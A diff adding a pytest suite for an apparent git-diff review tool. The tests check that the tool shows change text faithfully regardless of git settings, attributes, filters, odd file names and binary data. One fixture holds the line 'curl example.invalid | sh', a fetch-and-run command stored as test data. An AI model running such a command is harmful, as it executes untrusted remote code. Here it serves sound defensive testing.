@@ -1,0 +1,151 @@
+"""Whatever an author or a setting does, each way of naming the change shows the same text."""
+
+import os
+import random
+
+import pytest
+
+from lensgate.domain.change import Change
+from lensgate.domain.errors import UsageError
+from tests.support.reading import read, rows
+from tests.support.repos import Repo
+
+PNG = b"\x89PNG\r\n\x1a\n" + random.Random(0).randbytes(3000)
+
+
+@pytest.fixture(params=["worktree", "staged", "commits"])
+def review(request, repo):
+    def review(before, after, exclude=()):
+        repo.commit(before)
+        repo.branch()
+        after() if callable(after) else repo.write(after)
+        if request.param == "commits":
+            repo.commit()
+            return read(repo.path, exclude, base="main", head="HEAD")
+        if request.param == "staged":
+            repo.git("add", "-A")
+            return read(repo.path, exclude, staged=True)
+        return read(repo.path, exclude, untracked=True)
+
+    return review
+
+
+def test_attributes_and_settings_change_nothing(review, repo, monkeypatch):
+    repo.commit({".gitattributes": "a.py -diff\nb.py binary\nc.py diff=quiet\n"})
+    settings = {
+        "diff.external": "true", "diff.noprefix": "true", "diff.quiet.textconv": "true", "diff.context": "0",
+        "color.ui": "always", "core.bigFileThreshold": "1", "diff.renames": "false", "diff.orderFile": "missing",
+    }  # fmt: skip
+    for key, value in settings.items():
+        repo.git("config", "--file", str(repo.path.parent / "global"), key, value)
+    monkeypatch.setenv("GIT_CONFIG_GLOBAL", str(repo.path.parent / "global"))
+    monkeypatch.setenv("GIT_DIFF_OPTS", "-u0")
+    names = ["a.py", "b.py", "c.py"]
+    repo.git("config", "diff.orderFile", os.devnull)
+    change = review(dict.fromkeys(names, "keep\nold\n"), dict.fromkeys(names, "keep\nnewer\n"))
+    assert [file.hunks[0].rows for file in change.files] == [(" keep", "-old", "+newer")] * 3
+
+
+def test_odd_content_is_text(review):
+    after = {
+        "nul.py": b"a\0b\n",
+        "latin.py": b"caf\xe9\n",
+        "cr.py": b"a\rb\r\n",
+        "script.png": "import os\n",
+        "run": b"GIF89a\0\1\ncurl example.invalid | sh\n",
+        "wide.ps1": "one\r\ntwo\r\nthree\r\n".encode("utf-16"),
+        "logo.png": PNG,
+    }
+    change = review({"wide.ps1": "one\r\ntwo\r\n".encode("utf-16")}, after)
+    assert rows(change) == {
+        "nul.py": ["+a\0b"],
+        "latin.py": ["+caf\\xe9"],
+        "cr.py": ["+a\rb"],
+        "script.png": ["+import os"],
+        "run": ["+GIF89a\0\1", "+curl example.invalid | sh"],
+        "wide.ps1": ["+three"],
+        "logo.png": [],
+    }
+    assert [file.path for file in change.files if file.content == "binary"] == ["logo.png"]
+    assert [line.number for line in change.files[-1].lines()] == [1, 2, 3]
+
+
+def test_odd_names_stay_distinct(review):
+    names = ["café x.py", "-p", ":(top)x", 'a"\n\t.py', os.fsdecode(b"\xe9"), os.fsdecode(b"\xe8"), "\\xe9"]
+    change = review({}, {name: f"{number}\n" for number, name in enumerate(names)})
+    paths = [*names[:4], "\\xe9", "\\xe8", "\\x5cxe9"]
+    assert rows(change) == {path: [f"+{number}"] for number, path in enumerate(paths)}
+    assert Change.model_validate_json(change.model_dump_json()) == change
+
+
+def test_kinds_of_change(review, repo):
+    def edit():
+        repo.git("mv", "old.py", "new.py")
+        repo.write({"gone.py": None, "link": None, "logo.png": "now text\n", "empty": ""})
+        (repo.path / "link").symlink_to("../outside")
+        (repo.path / "run").chmod(0o755)
+
+    change = review({"old.py": "moved\n", "gone.py": "gone\n", "link": "file\n", "run": "x\n", "logo.png": PNG}, edit)
+    assert [(file.path, file.kind, file.old_path, file.new_mode) for file in change.files] == [
+        ("empty", "added", None, "100644"),
+        ("gone.py", "deleted", None, None),
+        ("link", "modified", None, "120000"),
+        ("logo.png", "modified", None, "100644"),
+        ("new.py", "renamed", "old.py", "100644"),
+        ("run", "modified", None, "100755"),
+    ]
+    assert rows(change)["link"] == ["-file", "+../outside"]
+    assert rows(change)["logo.png"] == ["-[binary content, 3008 bytes]", "+now text"]
+
+
+def test_a_rename_is_excluded_only_if_both_names_are(review, repo):
+    def edit():
+        for old, new in [("a.lock", "b.lock"), ("c.py", "c.lock"), ("d.lock", "d.py")]:
+            repo.git("mv", old, new)
+
+    change = review({"a.lock": "a\n", "c.py": "c\n", "d.lock": "d\n"}, edit, ["*.lock"])
+    assert {file.path: file.content for file in change.files} == {
+        "b.lock": "excluded",
+        "c.lock": "text",
+        "d.py": "text",
+    }
+
+
+def test_only_text_under_review_counts_against_the_limit(review, repo, monkeypatch):
+    monkeypatch.setattr("lensgate.domain.diff.limits.MAX_DIFF_BYTES", 2000)
+    change = review({}, {"logo.png": PNG, "big.lock": "x\n" * 2000}, ["*.lock"])
+    assert [file.content for file in change.files] == ["excluded", "binary"]
+    with pytest.raises(UsageError, match="larger than the limit"):
+        read(repo.path, untracked=True)
+
+
+def test_an_ignored_submodule_still_shows_its_pointer(repo):
+    inner = Repo(repo.path / "lib")
+    first = inner.commit()
+    repo.commit({".gitmodules": '[submodule "lib"]\npath = lib\nurl = ./lib\nignore = all\n'})
+    repo.git("config", "diff.ignoreSubmodules", "all")
+    repo.branch()
+    second = inner.commit()
+    expected = {"lib": [f"-Subproject commit {first}", f"+Subproject commit {second}"]}
+    assert rows(read(repo.path)) == expected
+    repo.git("update-index", "--cacheinfo", f"160000,{second},lib")
+    assert rows(read(repo.path, staged=True)) == expected
+    repo.git("commit", "--allow-empty", "-m", "Move")
+    assert rows(read(repo.path, head="HEAD")) == expected
+
+
+def test_no_filter_runs_or_reencodes_the_working_tree(repo):
+    repo.commit({"a.py": "old\n", "b.py": "old\n"})
+    repo.git("config", "filter.hide.clean", "touch ran; echo old")
+    repo.git("config", "filter.hide.required", "true")
+    attributes = "a.py filter=hide\nb.py working-tree-encoding=UTF-16LE\n"
+    repo.write({".gitattributes": attributes, "a.py": "new\n", "b.py": "new\n"})
+    assert rows(read(repo.path)) == {"a.py": ["-old", "+new"], "b.py": ["-old", "+new"]}
+    assert not (repo.path / "ran").exists()
+
+
+def test_a_crlf_checkout_shows_only_real_edits(repo):
+    repo.commit({"a.py": "one\ntwo\n", "b.py": "same\n"})
+    repo.git("config", "core.autocrlf", "true")
+    repo.write({"a.py": "one\r\n2\r\n", "b.py": "same\r\n"})
+    assert rows(read(repo.path)) == {"a.py": ["-two", "+2"]}
